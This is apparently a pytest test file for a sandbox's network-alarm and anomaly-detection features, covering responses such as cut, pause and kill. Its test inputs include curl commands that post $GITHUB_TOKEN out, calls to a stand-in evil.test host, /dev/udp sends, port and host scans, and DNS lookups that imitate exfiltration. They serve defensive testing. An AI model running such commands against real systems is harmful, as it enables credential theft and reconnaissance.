"""What a task does about alarms, and the patterns that are alarms of their own."""

import base64
import hashlib
import json
import signal
import time

import pytest

from tests.lab.boxes import events, output
from tests.lab.callers import eventually
from tests.lab.sizes import SHORT_LIMIT
from tests.lab.trials import ALLOWING, TOKEN, allowing
from tests.netpolicy.task_files import complaint
from tightbox import Sandbox, TrialEnded
from tightbox.netpolicy.reactions import Thresholds
from tightbox.proxy.recorder import WINDOW_SECONDS, AnomalyDetector

REFUSED = "curl -s http://203.0.113.9/"
FETCH = "curl -s https://allowed.test/"


def responses(*each):
    return f"responses: [{', '.join(each)}]\n"


def test_a_count_cuts_the_network_until_a_person_restores_it(boxes, network):
    with boxes.new(ALLOWING, TOKEN, responses("{count: 3, action: cut}")) as box:
        output(box, f"curl -s http://evil.test/ --ipv4; {FETCH}before")
        assert not events(box, type="containment")
        output(box, "curl -s 'http://evil.test/[1-2]'")
        assert "network has been cut" in output(box, f"{FETCH}during")
        box.set_network(["allowed.test"])
        box.pause()
        box.resume()
        box.revert()
        output(box, f"{FETCH}still -d $GITHUB_TOKEN")
        box.respond("resume", by="ada")
        output(box, f"{FETCH}after")
    assert [seen.path for seen in network.allowed_saw] == ["/before", "/after"]
    assert events(box, type="leak", severity="critical")
    cut, resumed = events(box, type="containment")
    assert (cut["rule"], cut["severity"], resumed["by"]) == ("responses[0]", "high", "ada")
    assert box.summary["responses"] == ["cut", "resume"]


def test_a_cut_ends_a_transfer_that_is_under_way(boxes, network):
    with boxes.new(ALLOWING) as box:
        job = box.spawn("while echo more; do sleep 0.05; done | curl -sS -T - http://allowed.test/")
        assert eventually(lambda: network.allowed_saw)
        box.respond("cut")
        assert job.wait().exit_code != 0
    assert not network.ended_requests()[0].complete


def test_alarms_that_are_only_counted_still_set_off_a_response(boxes):
    with boxes.new(responses("{count: 1100, action: kill}")) as box, pytest.raises(TrialEnded):
        box.exec("curl -s 'http://evil.test/[1-1200]' > /dev/null; sleep 30")
        box.exec("true")
    assert box.summary["ended_by"] == "response"


def test_a_pause_holds_the_processes_and_keeps_the_files(boxes):
    task = boxes.task(TOKEN, responses("{severity: critical, action: pause}"))
    with Sandbox(task) as box:
        box.exec(REFUSED)
        box.spawn("touch ticks; echo $GITHUB_TOKEN; while :; do echo >> ticks; done")
        assert eventually(lambda: events(box, state="snapshot"))
        ticks = box.read_file("ticks")
        time.sleep(0.2)
        assert box.read_file("ticks") == ticks
        box.respond("resume")
        assert output(box, "echo awake") == "awake\n"
    with Sandbox(task, snapshot=box.summary["kept_snapshot"]) as fork:
        assert fork.read_file("ticks") == ticks


def test_run_waits_while_paused_and_respond_lets_it_go_on(me, network):
    script = f"echo kept > note; {REFUSED}; sleep {SHORT_LIMIT}; {FETCH}after"
    with me.start(ALLOWING + responses("{action: pause}"), "sh", "-c", script) as running:
        hint = next(line for line in running.stderr if "to go on" in line)
        assert (running.poll(), network.allowed_saw) == (None, [])
        assert me.tightbox(*hint.split()[5:8]).returncode == 0
        assert running.wait(20) == 0
    assert [seen.path for seen in network.allowed_saw] == ["/after"]
    saved = json.loads((running.out / "trial.json").read_text())["kept_snapshot"]
    assert me.tightbox("run", me.task(), "--snapshot", saved, "cat", "note").stdout == "kept\n"
    assert me.tightbox("verify", running.out).returncode == 0


def test_one_interrupt_ends_a_paused_run(me):
    with me.start(responses("{action: pause}"), "sh", "-c", f"{REFUSED}; sleep 30") as running:
        next(line for line in running.stderr if "to go on" in line)
        running.send_signal(signal.SIGINT)
        assert running.wait(20) == 137


def test_a_pause_that_nobody_ends_becomes_a_kill(me):
    outcome = me.shell(responses("{action: pause, hold: 0.3s}"), f"{REFUSED}; sleep 30")
    assert outcome.status == 123
    assert "nobody resumed it" in outcome.stderr


def test_a_command_that_exits_at_once_escapes_neither_the_kill_nor_the_snapshot(trials):
    task = responses("{action: pause}", "{action: kill}")
    summary = trials.shell(task, "touch note; echo > /dev/udp/203.0.113.9/9").trial.summary
    assert (summary["ended_by"], bool(summary["kept_snapshot"])) == ("response", True)


@pytest.mark.parametrize(("level", "status"), [("high", 123), ("critical", 0), ("loud", 125)])
def test_fail_on(me, level, status):
    done = me.tightbox("run", "--fail-on", level, me.task(), "sh", "-c", f"{REFUSED}; true")
    assert done.returncode == status


def test_fail_on_counts_a_leak_in_the_graders_sandbox(me):
    task = me.task(TOKEN, "grader: {run: cat note, score: exit-code}")
    done = me.tightbox(
        "run", "--fail-on", "critical", task, "sh", "-c", "echo $GITHUB_TOKEN > note"
    )
    assert done.returncode == 123


def test_each_pattern_is_one_alarm_and_ordinary_work_is_none(boxes, network):
    def patterns():
        return [event["pattern"] for event in events(box, type="pattern", severity="high")]

    with boxes.new(allowing("allowed.test"), "patterns: {loop: 20}") as box:
        output(box, f"{FETCH}[1-30]")
        output(box, "curl -s " + " --next ".join(f"-d {n} http://allowed.test/" for n in range(25)))
        output(box, "curl -s 'http://host[1-5].test/'")
        assert (patterns(), len(network.allowed_saw)) == ([], 55)
        output(box, f"{FETCH}#[1-45]")
        box.exec("curl -s 'http://203.0.113.9:[1-15]/' 'http://203.0.113.[10-40]/'")
        box.exec("for i in 1 2 3; do getent hosts $(echo $i | sha224sum | cut -c-56).x.test; done")
        assert patterns() == ["loop", "port-scan", "host-scan", "dns-data"]


def test_a_pattern_can_set_off_a_response(trials):
    task = responses("{pattern: port-scan, action: kill}")
    assert trials.shell(task, "curl -s 'http://203.0.113.9:[1-9]/'").status == 7
    scan = trials.shell(task, "curl -s 'http://203.0.113.9:[1-10]/'; sleep 30")
    assert scan.trial.summary["ended_by"] == "response"


def test_attempts_far_apart_are_no_pattern():
    patterns, gap = AnomalyDetector(Thresholds()), WINDOW_SECONDS / 5
    assert not [seen for n in range(100) for seen in patterns.refusal(n * gap, f"{n}.test", n)]


@pytest.mark.parametrize("encode", [base64.b16encode, base64.b32encode])
def test_encoded_names_are_data_and_names_of_services_are_not(encode):
    def detections(names, is_listed=False):
        patterns = AnomalyDetector(Thresholds())
        return [seen for name in names for seen in patterns.look_up(0, name, is_listed=is_listed)]

    chunks = [encode(hashlib.sha1(bytes([n])).digest()).decode().lower() for n in range(6)]
    names = [f"{chunk}.example.com" for chunk in chunks]
    assert [seen.host for seen in detections(names)] == ["example.com"]
    assert not detections(names, is_listed=True)
    assert not detections(names[:1] * 50)
    assert not detections(
        [f"build-artifacts-eu-west-{n}.objectstorage.example.com" for n in range(99)]
    )


@pytest.mark.parametrize(
    ("text", "cause"),
    [
        ("responses: [{action: stop}]", "cut, pause, kill"),
        ("responses: [{severity: high}]", 'has no "action"'),
        ("responses: [{action: kill, hold: 1m}]", "how long a pause lasts"),
        ("responses: [{action: kill, severity: high, pattern: loop}]", "two responses"),
        ("patterns: {loops: 5}", 'Did you mean "loop"'),
        ("patterns: {host-scan: 0}", "from 2 to"),
    ],
)
def test_mistakes_name_their_cause(tmp_path, text, cause):
    problem = complaint(tmp_path, text)
    assert cause in problem


def test_a_connection_that_was_refused_under_a_cut_does_not_undo_the_resume(boxes, network):
    fetch = """
try:
    client.request("GET", "/")
    reply = client.getresponse()
    reply.read()
    print(reply.status)
except OSError:
    client.close()
"""
    with boxes.new(ALLOWING, responses("{action: cut}")) as box:
        box.exec(REFUSED)
        box.python("import http.client; client = http.client.HTTPSConnection('allowed.test')")
        assert box.python(fetch).stdout == "403\n"
        box.python("import socket; silent = socket.create_connection(('allowed.test', 80))")
        box.respond("resume")
        box.python(fetch)
        assert box.python(fetch).stdout == "200\n"
    assert box.summary["responses"] == ["cut", "resume"]


def test_a_pattern_sets_off_its_response_again_after_a_resume(boxes):
    with boxes.new(responses("{pattern: host-scan, action: cut}")) as box:
        for _ in range(2):
            box.exec("curl -s 'http://203.0.113.[1-20]/'")
            box.respond("resume")
    assert box.summary["responses"] == ["cut", "resume"] * 2


def test_ordinary_work_under_a_cut_and_expected_noise_are_no_leak_and_no_pattern(boxes):
    task = """
network: {deny: [{host: "*.noise.test", severity: info}], allow: ["*.store.test"]}
mocks: [{host: desk.test, path: /a, json: {}, require_credential: ci-token}]
"""
    look_up = "for i in 1 2 3 4; do getent hosts $(echo $i | md5sum | cut -c-32).{}.test; done"
    with boxes.new(task, TOKEN) as box:
        box.exec(look_up.format("noise"))
        box.respond("cut")
        box.exec(look_up.format("store"))
        said = output(box, 'curl -s -H "Authorization: Bearer $GITHUB_TOKEN" https://desk.test/a')
        assert "network has been cut" in said
        assert (events(box, type="leak"), events(box, type="pattern")) == ([], [])
        box.exec("curl -s -d $GITHUB_TOKEN https://desk.test/a")
    assert events(box, type="leak", severity="critical")


def test_a_credential_that_may_pass_is_no_leak_under_a_cut(boxes, network):
    with boxes.new(allowing("{host: allowed.test, on_leak: pass}"), TOKEN) as box:
        box.respond("cut")
        assert "network has been cut" in output(box, f"{FETCH} -d $GITHUB_TOKEN")
    assert (events(box, severity="critical"), network.allowed_saw) == ([], [])


def test_a_service_that_sets_off_a_kill_is_no_failure_of_the_sandbox(me):
    service = f"sandbox: {{services: [{{run: '{REFUSED}; sleep 30', ready: 'false'}}]}}\n"
    outcome = me.shell(service + responses("{action: kill}"), "echo ran")
    assert (outcome.status, outcome.stdout, outcome.events(state="invalid")) == (123, "", [])
